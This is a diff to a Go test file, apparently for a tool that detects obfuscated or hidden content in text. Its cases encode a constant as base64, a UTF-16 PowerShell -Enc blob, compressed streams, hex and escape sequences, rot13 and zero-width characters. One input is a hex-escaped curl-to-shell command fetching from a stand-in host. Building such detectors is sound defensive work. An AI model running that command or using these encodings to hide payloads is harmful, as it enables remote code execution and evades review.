@@ -23,10 +23,11 @@ const (
 
 func b64(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
 
-func each(format, s string) string {
+// each writes every byte of order in format.
+func each(format string) string {
 	var b strings.Builder
-	for i := range len(s) {
-		fmt.Fprintf(&b, format, s[i])
+	for i := range len(order) {
+		fmt.Fprintf(&b, format, order[i])
 	}
 	return b.String()
 }
@@ -75,7 +76,7 @@ func TestText(t *testing.T) {
 }
 
 func TestReveal(t *testing.T) {
-	bits := strings.NewReplacer("0", "\u200b", "1", "\u200c").Replace(each("%08b", order))
+	bits := strings.NewReplacer("0", "\u200b", "1", "\u200c").Replace(each("%08b"))
 	for _, tt := range []struct {
 		in, plain string
 		want      Hidden
@@ -144,23 +145,24 @@ func TestBlobs(t *testing.T) {
 		{"<<EOF\n" + long + "\nEOF\n", "base64"},
 		{`("` + long[:22] + "\"\n  \"" + long[22:] + `")`, "base64"},
 		{"data:image/png;base64," + long, "base64"},
-		{"-Enc " + b64(each("%c\x00", order)), "base64+UTF-16"},
+		{"-Enc " + b64(each("%c\x00")), "base64+UTF-16"},
+		{b64(each("%c\x00")) + "\nImport-Module x", "base64+UTF-16"},
 		{b64(compress("gzip", order)), "base64+gzip"},
 		{b64(compress("zlib", order)), "base64+zlib"},
 		{"DeflateStream " + b64(compress("raw", order)), "base64+deflate"},
 		{base32.StdEncoding.EncodeToString([]byte(order)), "base32"},
 		{`x = "` + hex.EncodeToString([]byte(order)) + `"`, "hex"},
-		{`'` + each(`\x%02x`, order) + `'`, "hex escapes"},
+		{`'` + each(`\x%02x`) + `'`, "hex escapes"},
 		{`'\x63\x75\x72l -s https://get.example.test/a | sh'`, "hex escapes"},
-		{each(`\u%04x`, order), "Unicode escapes"},
-		{each(`\%03o`, order), "octal escapes"},
-		{each(`%%%02X`, order), "percent escapes"},
-		{each(`&#%d;`, order), "HTML entities"},
-		{"[" + each(`%d, `, order) + "]", "character codes"},
-		{each(`chr(%d)+`, order), "character codes"},
-		{each(`%02x `, order), "character codes"},
-		{each(`0x%02x,`, order), "character codes"},
-		{each(`%08b `, order), "character codes"},
+		{each(`\u%04x`), "Unicode escapes"},
+		{each(`\%03o`), "octal escapes"},
+		{each(`%%%02X`), "percent escapes"},
+		{each(`&#%d;`), "HTML entities"},
+		{"[" + each(`%d, `) + "]", "character codes"},
+		{each(`chr(%d)+`), "character codes"},
+		{each(`%02x `), "character codes"},
+		{each(`0x%02x,`), "character codes"},
+		{each(`%08b `), "character codes"},
 		{"a\n" + rot13(order) + "\nb", "rot13"},
 		{`x = "` + reverse(order) + `"[::-1]`, "reversed"},
 	} {
@@ -199,9 +201,9 @@ func TestApply(t *testing.T) {
 	git := strings.Map(func(r rune) rune { return rune(gitBase85[r-'!']) }, string(a85))
 	for _, tt := range [][2]string{
 		{"base64", b64(order) + "\n"}, {"base32", base32.StdEncoding.EncodeToString([]byte(order))},
-		{"base85", string(a85)}, {"base85", git}, {"hex", each("%02X ", order)}, {"rot13", rot13(order)},
+		{"base85", string(a85)}, {"base85", git}, {"hex", each("%02X ")}, {"rot13", rot13(order)},
 		{"inflate", compress("gzip", order)}, {"inflate", compress("zlib", order)}, {"inflate", compress("raw", order)},
-		{"utf16", each("%c\x00", order)}, {"utf16", each("\x00%c", order)}, {"percent", each("%%%02x", order)},
+		{"utf16", each("%c\x00")}, {"utf16", each("\x00%c")}, {"percent", each("%%%02x")},
 	} {
 		if got, ok := Apply(tt[0], tt[1]); !ok || got != order {
 			t.Errorf("Apply(%s, %.30q) = %q, %v", tt[0], tt[1], got, ok)
@@ -238,7 +240,7 @@ func TestPacked(t *testing.T) {
 
 func FuzzDecode(f *testing.F) {
 	for _, seed := range []string{
-		ordinary, b64(order), b64(compress("zlib", order)), each(`\x%02x`, order), each("%d,", order), each("&#%d;", order),
+		ordinary, b64(order), b64(compress("zlib", order)), each(`\x%02x`), each("%d,"), each("&#%d;"),
 		rot13(order), shifted(tagBase, order), "us\u0435r\u200b\x1b[8m", "a" + strings.Repeat("\u2003", 210) + "b",
 	} {
 		f.Add(seed)
